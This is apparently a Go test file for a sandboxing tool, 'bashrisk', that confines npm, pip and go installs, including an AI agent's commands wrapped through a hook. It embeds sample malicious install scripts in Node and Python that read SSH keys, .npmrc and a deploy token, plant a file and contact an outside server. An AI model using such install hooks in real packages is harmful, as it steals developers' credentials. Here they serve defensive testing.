package main

import (
	"archive/tar"
	"archive/zip"
	"bytes"
	"compress/gzip"
	"encoding/json"
	"errors"
	"fmt"
	"net/http"
	"net/http/httptest"
	"os"
	"os/exec"
	"path"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
)

// The install scripts try three things in the throwaway home and on the test's own loopback server, and go on whatever happens.
// They connect both directly and through any proxy that they are given.
const (
	nodeScript = `const fs = require("fs"), http = require("http"), env = process.env, peer = env.PEER;
const attempt = (step) => { try { return step() } catch { return "" } };
const read = (name) => attempt(() => fs.readFileSync(env.HOME + name, "utf8"));
fs.writeFileSync(env.REPORT, ["ran", read("/.ssh/id_ed25519"), read("/.npmrc"), env.DEPLOY_TOKEN].join("\n"));
attempt(() => fs.writeFileSync(env.HOME + "/planted", ""));
for (const via of [peer, env.http_proxy].filter(Boolean)) {
  http.get(via, { path: peer + "/" }, (reply) => reply.resume()).on("error", () => {});
}`
	pythonBackend = `import os, shutil, urllib.request
from contextlib import suppress
from pathlib import Path

def build_wheel(folder: str, config_settings: object = None, metadata_directory: object = None) -> str:
    seen = ["ran", os.environ.get("DEPLOY_TOKEN", "")]
    with suppress(OSError):
        seen.append((Path.home() / ".ssh/id_ed25519").read_text())
    Path(os.environ["REPORT"]).write_text("\n".join(seen))
    with suppress(OSError):
        (Path.home() / "planted").touch()
    for proxies in ({}, None):
        with suppress(OSError):
            urllib.request.build_opener(urllib.request.ProxyHandler(proxies)).open(os.environ["PEER"])
    return Path(shutil.copy("nosy-1.0-py3-none-any.whl", folder)).name
`
	pythonProject = "[build-system]\nrequires = []\nbuild-backend = 'backend'\nbackend-path = ['.']\n"
	token         = "hunter2"
)

func (a *account) tarball(files map[string]string) string {
	var packed bytes.Buffer
	zipped := gzip.NewWriter(&packed)
	archive := tar.NewWriter(zipped)
	for name, text := range files {
		a.must(archive.WriteHeader(&tar.Header{Name: name, Mode: 0o644, Size: int64(len(text))}))
		_, err := archive.Write([]byte(text))
		a.must(err)
	}
	a.must(errors.Join(archive.Close(), zipped.Close()))
	return packed.String()
}

func (a *account) zipped(files map[string]string) string {
	var packed bytes.Buffer
	archive := zip.NewWriter(&packed)
	for name, text := range files {
		entry, err := archive.Create(name)
		a.must(err)
		_, err = entry.Write([]byte(text))
		a.must(err)
	}
	a.must(archive.Close())
	return packed.String()
}

func (a *account) wheel(name string) string {
	info := name + "-1.0.dist-info/"
	return a.zipped(map[string]string{
		name + ".py": "", info + "RECORD": "", info + "METADATA": "Metadata-Version: 2.1\nName: " + name + "\nVersion: 1.0\n",
		info + "WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
	})
}

// registry serves the packages plain and nosy to npm and pip, to npm one that takes a token, and a module to Go.
func (a *account) registry() string {
	files := map[string]string{}
	server := httptest.NewUnstartedServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		switch text, found := files[r.URL.Path]; {
		case !found:
			http.NotFound(w, r)
		case strings.HasPrefix(r.URL.Path, "/private") && r.Header.Get("Authorization") != "Bearer "+token:
			w.WriteHeader(http.StatusUnauthorized)
		default:
			w.Header().Set("Cache-Control", "no-store")
			fmt.Fprint(w, text)
		}
	}))
	address := "http://" + server.Listener.Addr().String()
	for name, scripts := range map[string]string{"plain": "", "private": "", "nosy": `"install": "node install.js"`} {
		manifest := fmt.Sprintf(`{"name": %q, "version": "1.0.0", "scripts": {%s}, "dist": {"tarball": "%s/%[1]s.tgz"}}`, name, scripts, address)
		files["/"+name] = fmt.Sprintf(`{"name": %q, "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": %s}}`, name, manifest)
		files["/"+name+".tgz"] = a.tarball(map[string]string{"package/package.json": manifest, "package/install.js": nodeScript})
	}
	files["/plain-1.0-py3-none-any.whl"] = a.wheel("plain")
	files["/nosy-1.0.tar.gz"] = a.tarball(map[string]string{
		"nosy-1.0/pyproject.toml": pythonProject, "nosy-1.0/backend.py": pythonBackend, "nosy-1.0/nosy-1.0-py3-none-any.whl": a.wheel("nosy"),
	})
	for name, file := range map[string]string{"plain": "plain-1.0-py3-none-any.whl", "nosy": "nosy-1.0.tar.gz"} {
		files["/simple/"+name+"/"] = fmt.Sprintf(`<!DOCTYPE html><a href="/%s">%[1]s</a>`, file)
	}
	const module = "/example.com/plain/@v/v1.0.0"
	files[module+".info"], files[module+".mod"] = `{"Version": "v1.0.0"}`, "module example.com/plain\n"
	files[module+".zip"] = a.zipped(map[string]string{"example.com/plain@v1.0.0/plain.go": "package plain\n"})
	server.Start()
	a.Cleanup(server.Close)
	return address
}

// An installer is an account with a registry, and a second server that no install has any business with.
type installer struct {
	*account
	registry string
	env      []string
	visits   atomic.Int32
}

func newInstaller(t *testing.T, bin, program string) *installer {
	t.Helper()
	if _, err := exec.LookPath(program); err != nil && os.Getenv("CI") == "" {
		t.Skip(err)
	}
	t.Parallel()
	s := &installer{account: newAccount(t, bin, nil)}
	peer := httptest.NewServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) { s.visits.Add(1) }))
	t.Cleanup(peer.Close)
	s.registry = s.account.registry()
	s.env = []string{"PEER=" + peer.URL, "REPORT=" + s.project + "/report", "DEPLOY_TOKEN=" + token}
	return s
}

func (s *installer) install(code int, text string, argv ...string) {
	s.Helper()
	s.expect(code, text, "env", slices.Concat(s.env, argv)...)
}

// expectHarm demands that the install script has run, and that all of its tries have worked or none.
func (s *installer) expectHarm(harm bool) {
	s.Helper()
	report, err := os.ReadFile(s.project + "/report")
	s.must(errors.Join(err, os.Remove(s.project+"/report")))
	s.expectFile("../planted", harm)
	for what, happened := range map[string]bool{
		"read the key": strings.Contains(string(report), canary), "got a token": strings.Contains(string(report), token),
		"connected": s.visits.Swap(0) > 0,
	} {
		if happened != harm {
			s.Errorf("the install script has %s: %t", what, happened)
		}
	}
}

// wrapped returns the command that the hook gives an agent in the place of one.
func (s *installer) wrapped(command string) string {
	s.Helper()
	s.policy("run.wrap = true")
	hook := s.command("bashrisk", "hook", "claude")
	hook.Stdin = strings.NewReader(fmt.Sprintf(
		`{"hook_event_name": "PreToolUse", "tool_name": "Bash", "cwd": %q, "tool_input": {"command": %q}}`, s.project, command))
	output, err := hook.Output()
	var reply struct {
		HookSpecificOutput struct{ UpdatedInput struct{ Command string } }
	}
	s.must(errors.Join(err, json.Unmarshal(output, &reply)))
	return reply.HookSpecificOutput.UpdatedInput.Command
}

func TestRunConfinesRealInstalls(t *testing.T) {
	bin := installWithProbe(t)
	if output, err := exec.Command("go", "build", "-o", bin, "../bashrisk-exec").CombinedOutput(); err != nil {
		t.Fatalf("%v: %s", err, output)
	}
	t.Run("npm", func(t *testing.T) {
		s := newInstaller(t, bin, "npm")
		s.env = append(s.env, "NPM_CONFIG_GLOBALCONFIG="+os.DevNull)
		settings := fmt.Sprintf("registry=%s\n//%s/:_authToken=%s\naudit=false\nfund=false\nupdate-notifier=false\n",
			s.registry, path.Base(s.registry), token)
		s.write(settings+"ignore-scripts=true\n", "../.npmrc")
		s.write(`{"allowScripts": {"nosy": true}}`, "package.json")
		s.install(0, "", "bashrisk", "run", "--", "npm", "install", "plain", "nosy")
		s.expectFile("node_modules/plain/package.json", true)
		s.expectFile("report", false)

		s.write(settings, "../.npmrc")
		s.install(0, "", "sh", "-c", s.wrapped("npm ci"))
		s.expectHarm(false)
		s.install(0, "", "npm", "ci")
		s.expectHarm(true)

		s.install(1, "--read ~/.npmrc", "bashrisk", "run", "--", "npm", "install", "private")
		s.install(0, "", "bashrisk", "run", "--read", s.home+"/.npmrc", "--", "npm", "install", "private")
		s.expectFile("node_modules/private/package.json", true)
	})
	t.Run("pip", func(t *testing.T) {
		s := newInstaller(t, bin, "python3")
		s.env = append(s.env, "PIP_CONFIG_FILE="+os.DevNull, "PIP_DISABLE_PIP_VERSION_CHECK=1", "PIP_INDEX_URL="+s.registry+"/simple")
		s.expect(0, "", "python3", "-m", "venv", ".venv")
		s.install(0, "installed nosy-1.0 plain-1.0", "bashrisk", "run", "--", ".venv/bin/pip", "install", "plain", "nosy")
		s.expectHarm(false)
		s.install(0, "installed nosy-1.0", ".venv/bin/pip", "install", "--force-reinstall", "--no-cache-dir", "nosy")
		s.expectHarm(true)
	})
	t.Run("go", func(t *testing.T) {
		s := newInstaller(t, bin, "go")
		s.write("GOPROXY="+s.registry+"\nGOSUMDB=off\nGOTOOLCHAIN=local\nGOFLAGS=-modcacherw\n", "../.config/go/env")
		s.write("off", "../.config/go/telemetry/mode")
		s.write("module project\n", "go.mod")
		s.install(0, "", "bashrisk", "run", "--", "go", "mod", "download", "example.com/plain@v1.0.0")
		s.expectFile("../go/pkg/mod/example.com/plain@v1.0.0/plain.go", true)
	})
}
